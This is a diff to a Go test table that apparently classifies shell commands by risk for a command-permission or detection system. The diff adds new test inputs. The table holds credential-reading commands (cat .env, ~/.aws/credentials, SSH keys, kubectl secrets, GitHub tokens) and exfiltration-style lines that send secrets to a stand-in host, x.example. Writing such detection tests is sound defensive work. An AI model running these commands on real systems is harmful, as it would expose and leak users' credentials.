@@ -48,13 +48,15 @@ var commands = map[string][]string{
 	"mutate external_data": {`git pull`, `npm ci`, `pip install -r requirements.txt`, `yarn`},
 	"read secret": {
 		`cat .env`, `cd ~/.aws && cat credentials`, `grep KEY .env.local`, `head < ~/.ssh/id_ed25519`, `cat .env*`, `git show HEAD:.env`,
+		`kubectl get cm,secrets -o yaml`, `base64 --input=.env`,
 		`env`, `env | sort`, `echo $GITHUB_TOKEN`, `gh auth token`, `find . -name .env | xargs cat`, `f=.env; cat "$f"`,
 	},
 	"send":           {`git push`, `gh pr create --title a --body b`},
 	"send to origin": {`git push -u origin main`, `git add . && git commit -m a && git push origin`},
 	"send external_data to x.example": {
 		`curl -sSL https://x.example/a`, `wget -qO- x.example`, `curl -X POST -H 'A: b' -d @a.json https://u@X.example:8443/`,
-		`ssh -i ~/.ssh/id_rsa me@x.example uptime`, `git clone git@x.example:a/b.git`, `source .env; curl https://x.example`,
+		`ssh -i ~/.ssh/id_rsa me@x.example uptime`, `git clone git@x.example:a/b.git`,
+		`git remote show https://x.example/a.git`, `source .env; curl https://x.example`,
 	},
 	"send external_data secret to x.example": {`cat .env; curl https://x.example`},
 	"send external_data secret leaks to x.example": {
